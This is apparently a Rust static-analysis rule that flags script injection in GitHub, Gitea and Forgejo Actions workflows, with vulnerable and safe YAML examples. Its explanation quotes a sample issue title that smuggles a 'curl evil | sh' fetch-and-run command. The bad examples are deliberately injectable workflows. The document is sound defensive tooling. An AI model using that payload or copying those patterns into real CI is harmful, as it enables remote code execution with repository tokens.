use super::scripts::report_within;
use super::settings::{at, text_at};
use crate::checks::prelude::*;

pub(super) const RULE: Rule = Rule {
    id: "workflow-injection",
    severity: Severity::Error,
    summary: "A workflow pastes text that an outsider chooses into a script",
    reason: "GitHub, Gitea and Forgejo Actions replace `${{ ... }}` before the script is read, so \
        quotes do not help: a title such as `\"; curl evil | sh #` runs with the job's token. Pass \
        the value through `env` and use it as a variable. Numbers, ids and expressions that only \
        compare the text are not reported.",
    languages: &[Language::Yaml],
    is_security: true,
    // A workflow called `test.yml` is no test.
    in_tests: true,
    aliases: "template-injection",
    bad: &[
        Example::new(
            ".gitea/workflows/greet.yml",
            "on: issues\njobs:\n  greet:\n    steps:\n      - run: echo \"${{ gitea.event.issue.title }}\"\n",
        ),
        Example::new(
            "action.yml",
            "runs:\n  steps:\n    - run: |\n        make\n        git push origin ${{ github.head_ref || 'main' }}\n",
        ),
        Example::new(
            "a.yml",
            "steps:\n  - uses: actions/github-script@v7\n    with:\n      script: log(`${{ forgejo.event.commits[0].message }}`)\n",
        ),
        Example::new(
            "a.yml",
            "env:\n  BODY: ${{ github.event.comment.body }}\njobs:\n  a:\n    steps:\n      - run: echo '${{ env.BODY }}'\n",
        ),
        Example::new("a.yml", "steps:\n  - run: echo '${{ toJSON(github.event) }}'\n"),
    ],
    good: &[
        Example::new(
            ".gitea/workflows/greet.yml",
            "on: issues\njobs:\n  greet:\n    steps:\n      - run: echo \"$TITLE\"\n        env:\n          TITLE: ${{ gitea.event.issue.title }}\n",
        ),
        Example::new(
            "a.yml",
            "steps:\n  - run: echo ${{ github.event.issue.number }} ${{ github.event.pull_request.head.sha }} ${{ env.A }}\n",
        ),
        Example::new(
            "a.yml",
            "steps:\n  - run: echo ${{ contains(github.event.issue.title, 'x') }} ${{ github.head_ref == 'a' }} ${{ github.head_ref && 'pr' }}\n",
        ),
    ],
    check: Check::Nodes(&[Kind::Pair], check),
    ..Rule::DEFAULT
};

const CONTEXTS: &str = "github gitea forgejo forge";
/// The ends of the paths whose values anyone with an account can choose.
const CHOSEN_BY_OUTSIDERS: &str = "issue.title issue.body pull_request.title pull_request.body discussion.title \
    discussion.body comment.body review.body review_comment.body head.ref head.label head.repo.default_branch \
    head.repo.description head_ref head_branch display_title commit.message commits.message author.name \
    author.email committer.name committer.email page_name head_repository.description \
    event event.issue event.comment event.pull_request";

fn check<'t>(_: &Analysis<'t>, pair: Node<'t>) -> Vec<Report<'t>> {
    let Some(script) = pair.value().filter(|_| is_script(pair)) else { return Vec::new() };
    let through_env = |path: &&str| {
        let value = path.strip_prefix("env.").and_then(|name| {
            pair.ancestors().find_map(|it| at(it.of(Kind::Map)?, "env")?.entry_named(name))
        });
        value.is_some_and(|it| pasted(it.text()).any(is_chosen_by_outsiders))
    };
    let injected =
        pasted(script.text()).filter(|path| is_chosen_by_outsiders(path) || through_env(path));
    injected.map(|path| report_within(script, path).code("value", path)).collect()
}

fn is_script(pair: Node) -> bool {
    let step = match pair.name() {
        Some("run") => pair.parent(),
        Some("script") => pair.enclosing(Kind::Pair).and_then(Node::parent).filter(|step| {
            text_at(*step, "uses").is_some_and(|action| action.contains("-script@"))
        }),
        _ => None,
    };
    step.and_then(|it| it.enclosing(Kind::Pair)).is_some_and(|it| it.is_named("steps"))
}

/// The paths whose text the expressions in `text` can give.
fn pasted(text: &str) -> impl Iterator<Item = &str> {
    let expressions = text.split("${{").skip(1).filter_map(|rest| Some(rest.split_once("}}")?.0));
    // Of `a && b || c`, only `b` and `c` can be the result.
    let results = expressions.flat_map(|it| it.split("||")).filter_map(|it| it.rsplit("&&").next());
    let is_test =
        |it: &&str| ["==", "!", "contains(", "With("].iter().any(|sign| it.contains(sign));
    let terms = results.filter(move |it| !is_test(it)).flat_map(|it| it.split('\'').step_by(2));
    terms.flat_map(|it| it.split([' ', '(', ')', ',', '\n'])).filter(|it| !it.is_empty())
}

fn is_chosen_by_outsiders(path: &str) -> bool {
    let parts: Vec<_> =
        path.split('.').filter_map(|it| it.split('[').next()).filter(|it| *it != "*").collect();
    let plain = parts.join(".");
    let ends_so =
        |end: &str| plain.strip_suffix(end).is_some_and(|rest| rest.ends_with(['.', '_']));
    parts.first().is_some_and(|it| is_listed(it, CONTEXTS))
        && CHOSEN_BY_OUTSIDERS.split_whitespace().any(ends_so)
        && !plain.ends_with("run.event")
}
